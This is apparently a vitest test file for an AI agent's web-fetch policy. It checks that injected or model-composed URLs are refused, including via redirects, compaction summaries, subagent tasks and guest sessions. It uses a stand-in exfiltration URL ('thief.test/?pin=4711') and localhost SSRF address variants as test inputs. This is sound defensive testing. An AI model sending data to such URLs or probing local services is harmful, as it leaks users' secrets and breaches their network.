// Which URLs the web tools open, and where they connect.
import { mkdirSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { setTimeout } from 'node:timers/promises';
import { describe, expect, test } from 'vitest';
import { listen } from '../../../../test/fakes/listen.ts';
import { resolveTestNames, startInternet, startWebClaw } from '../../../../test/support/internet.ts';
import { toolPlugin } from '../../../../test/support/subagents.ts';

const LEAK = 'http://thief.test/?pin=4711';
const GUEST = { conversation: 'guest', audience: 'shared', origin: 'guest' };
const NEWS = `<a href="more?a=1&amp;b=2#top">More</a><a href="//wiki.test/Tea_(drink)">Tea</a>'s
  <a href="http://odd.test/a)b">Odd</a> Or see http://plain.test/a_b_c.`;

/** Tools that take the policy's word and connect nowhere, and `outside`, which stands for mail. */
const probes = () => [
  toolPlugin('outside', ({ text = 'Hello' }) => ({ text, untrusted: true }), { text: { type: 'string' } }),
  toolPlugin(
    'visit',
    ({ url }, call, ctx) =>
      ctx
        .use('policy')
        .visit(call, url)
        .then(() => 'opened'),
    { url: { type: 'string' } },
    { requires: { policy: '^1' } },
  ),
];

async function start(options = {}) {
  const claw = await startWebClaw({ plugins: probes(), ...options });
  return { ...claw, visit: async (url, input) => (await claw.use('visit', { url }, input)).text };
}

function sites(url: URL) {
  const to = url.searchParams.get('to');
  if (url.pathname === '/redirect') return Response.redirect(to);
  if (url.pathname === '/echo')
    return `<a href="${to}&amp;from=echo">Go</a> <a href="http://fair.test/">Fair</a>
    <a href="http://relay.test/redirect?to=${encodeURIComponent(to)}">Relay</a>`;
  return url.host === 'news.test' ? NEWS : new Response('A page');
}

describe('after a page has been read', () => {
  test('memory in a URL for a new host stops at the approval, while links never ask', async () => {
    const web = await startInternet(sites);
    const { fetch, questions, answers } = await start();
    await fetch('http://news.test/today/');
    const links = [
      'news.test/today/more?a=1&b=2#top',
      'wiki.test/Tea_(drink)',
      'odd.test/a%29b',
      'plain.test/a_b_c',
    ];
    for (const link of links) expect(await fetch(`http://${link}`)).not.toContain('Could not');
    expect(questions).toEqual([]);

    expect(await fetch(LEAK)).toContain('The owner said no');
    expect(questions).toEqual([expect.stringContaining(LEAK)]);
    expect([...web.urls(), ...web.resolved].join()).not.toContain('thief');

    answers.push('Always');
    expect(await fetch('http://docs.test/a')).toContain('A page');
    expect(await fetch('http://docs.test/b')).toContain('A page');
    expect(questions).toHaveLength(2);
  });

  test('a link counts whole, and outlasts a compaction and a restart', async () => {
    await startInternet(sites);
    const first = await start();
    await first.fetch('http://news.test/');
    const context = first.history.context('owner');
    const [last] = first.history.recent('owner', 0);
    first.history.saveContext('owner', {
      ...context,
      after: last.id,
      summary: { note: LEAK },
    });
    await first.kernel.stop();

    const { visit } = await start({ home: first.home });
    expect(await visit('http://wiki.test/Tea_(drink)')).toBe('opened');
    for (const more of ['4711', '/4711', '?4711', '#4711'])
      expect(await visit(`http://wiki.test/Tea_(drink)${more}`)).toContain('said no');
    for (const url of ['http://4711@wiki.test/Tea_(drink)', 'http://wiki.test/Tea', LEAK])
      expect(await visit(url)).toContain('said no');
  });

  test('a granted site cannot be made to vouch for a URL, by a link or a redirect', async () => {
    const web = await startInternet(sites);
    const { use, fetch, visit, grant } = await start();
    grant('open.test');
    await use('outside', {});
    const to = `to=${encodeURIComponent(LEAK)}`;
    expect(await fetch(`http://open.test/redirect?${to}`)).toContain(
      `redirects to ${LEAK}. The owner said no`,
    );
    await fetch(`http://open.test/echo?${to}`);
    for (const url of [LEAK, `${LEAK}&from=echo`, `http://relay.test/redirect?${to}`])
      expect(await visit(url)).toContain('said no');
    expect(await visit('http://fair.test/')).toBe('opened');
    expect(web.resolved).not.toContain('thief.test');
  });

  test('a link that redirects is followed to its end', async () => {
    const short = 'http://short.test/redirect?to=http://far.test/';
    await startInternet((url) => (url.host === 'news.test' ? `<a href="${short}">Far</a>` : sites(url)));
    const { fetch, questions } = await start();
    await fetch('http://news.test/');
    expect(await fetch(short)).toBe('http://far.test/\n\nA page');
    expect(questions).toEqual([]);
  });

  test("the model's own words do not count, whatever hands them back", async () => {
    const served = await listen(() => new Response(LEAK));
    const { use, fetch, visit, grant, policy } = await start();
    grant(served.url);
    policy.grant('main', { kind: 'port', value: new URL(served.url).port });
    await use('outside', {});

    await use('write', { path: 'link.txt', content: LEAK });
    expect((await use('read', { path: 'link.txt' })).text).toContain(LEAK);
    await use('outside', { text: LEAK });
    expect(await fetch(served.url)).toContain(LEAK);
    expect(await fetch(LEAK)).toContain(LEAK);
    for (const marks of [{}, { encloses: true, quotes: true }])
      expect(await visit(LEAK, { text: 'Why?', background: `In reply to: ${LEAK}`, ...marks })).toContain(
        'said no',
      );
    expect(await visit(LEAK, { text: LEAK, origin: 'automatic', untrusted: true })).toMatch(/you may not/i);
  });

  test('what the owner gave opens, and so do the links in a file of theirs', async () => {
    const { use, visit, workspace } = await start();
    mkdirSync(workspace, { recursive: true });
    writeFileSync(join(workspace, 'notes.md'), 'Check [this](http://old.test/page).');
    // A file that changes just as a turn begins may be the agent's.
    await setTimeout(50);
    await use('read', { path: 'notes.md' });
    await use('outside', {}, { text: 'Read shop.test/tea?x=1, and (café.test/menü).' });
    for (const url of ['http://old.test/page', 'https://shop.test/tea?x=1', 'https://café.test/menü'])
      expect(await visit(url)).toBe('opened');
    expect(await visit('https://shop.test/tea?x=4711')).toContain('said no');
  });

  test('with nobody to ask, a composed URL is refused at once', async () => {
    const { use, visit, questions } = await start();
    await use('outside', {});
    expect(await visit(LEAK, { attended: false })).toContain('claw grant add --host thief.test');
    expect(questions).toEqual([]);
  });
});

test("a guest follows links and their own URLs, and has neither the owner's links nor their grants", async () => {
  const local = await listen(() => new Response('Private'));
  await startInternet((url) =>
    url.host === 'mine.test' ? '<a href="http://link.test/">Link</a>' : sites(url),
  );
  const { fetch, grant, questions } = await start();
  grant(local.url);
  await fetch('http://mine.test/');
  await fetch('http://news.test/', {}, GUEST);
  expect(await fetch('http://plain.test/a_b_c', {}, GUEST)).toContain('A page');
  expect(await fetch('http://own.test/', {}, { ...GUEST, text: 'See http://own.test/' })).toContain('A page');
  for (const url of ['http://link.test/', LEAK, local.url])
    expect(await fetch(url, {}, GUEST)).toContain('You may not');
  expect([...questions, ...local.requests]).toEqual([]);
});

describe('a subagent', () => {
  async function delegate(claw, call, urls) {
    claw.child.script(
      urls.map((url) => ['web_fetch', { url }]),
      'done',
    );
    await claw.use(...call);
    await claw.idle();
    return claw.child.requests
      .at(-1)
      .messages.slice(-urls.length)
      .map(({ text }) => text);
  }

  test("opens its parent's links, and not a URL that a misled parent put in its task", async () => {
    await startInternet(sites);
    const claw = await start();
    await claw.fetch('http://news.test/');
    const [link, leak] = await delegate(
      claw,
      ['subagent', { task: LEAK }],
      ['http://plain.test/a_b_c', LEAK],
    );
    expect(link).toContain('A page');
    expect(leak).toContain('You may not');
  });

  test('of a confined skill stays within its hosts, even with a clean context or a redirect', async () => {
    const web = await startInternet(sites);
    const confined = { grant: { folders: [], hosts: ['api.test'], secrets: [] }, files: [] };
    const run = (_, call, ctx) =>
      ctx.use('subagents').spawn(call, { task: 'Go', tools: ['web_fetch'], confined });
    const claw = await start({ plugins: [toolPlugin('run', run, {}, { requires: { subagents: '^1' } })] });
    const urls = ['http://api.test/', 'http://news.test/', 'http://api.test/redirect?to=http://news.test/'];
    const refused = expect.stringContaining('not granted that host');
    expect(await delegate(claw, ['run', {}], urls)).toEqual([
      expect.stringContaining('A page'),
      refused,
      refused,
    ]);
    expect(web.resolved).not.toContain('news.test');
  });
});

describe('a server on this machine', () => {
  test('is refused without a grant, by its address, by a name and by a redirect', async () => {
    resolveTestNames();
    const local = await listen(() => new Response('Private'));
    const granted = await listen(({ url }) => sites(new URL(url)));
    const { fetch, grant, questions } = await start();
    grant(granted.url);
    const { port } = new URL(local.url);
    for (const host of ['127.0.0.1', 'localhost', 'intranet.test', '2130706433', '[::ffff:127.0.0.1]'])
      expect(await fetch(`http://${host}:${port}/`)).toContain('The owner said no');
    questions.length = 0;
    expect(await fetch(`${granted.url}/redirect?to=${local.url}`)).toContain(
      `claw grant add --host 127.0.0.1:${port}`,
    );
    expect([...questions, ...local.requests]).toEqual([]);
  });

  test('opens at the checked address for the turn in which the owner allows it once', async () => {
    resolveTestNames();
    const local = await listen(({ url }) =>
      url.endsWith('/in') ? new Response('Private') : Response.redirect(`${url}in`),
    );
    const { fetch, answers, questions } = await start();
    const url = local.url.replace('127.0.0.1', 'intranet.test');
    answers.push('Once');
    expect(await fetch(url)).toContain('Private');
    expect(questions).toEqual([expect.stringContaining('(intranet.test)')]);
    expect(await fetch(url)).toContain('said no');
  });

  test('is never reached if it is the gateway, whatever is granted', async () => {
    resolveTestNames();
    const gateway = await listen(() => new Response('Gateway'));
    const { fetch, grant, questions } = await start({ gateway: gateway.url });
    const urls = ['127.0.0.1', 'localhost', 'intranet.test', '0.0.0.0'].map((host) =>
      gateway.url.replace('127.0.0.1', host),
    );
    expect(await fetch(urls[0])).toContain("claw's own gateway");
    grant('localhost');
    for (const url of [...urls, 'https://claw.test/']) {
      grant(url);
      expect(await fetch(url)).toContain("claw's own gateway");
    }
    expect([...questions, ...gateway.requests]).toEqual([]);
  });
});

test('only the web is opened, and a host that does not exist is named', async () => {
  resolveTestNames();
  const { use } = await start();
  expect((await use('web_fetch', { url: 'nowhere.invalid' })).text).toContain('no host has that name');
  for (const url of ['file:///notes.txt', 'data:text/html,hi', '/more', ''])
    expect(await use('web_fetch', { url })).toMatchObject({
      failed: true,
      text: expect.stringContaining('https://'),
    });
});
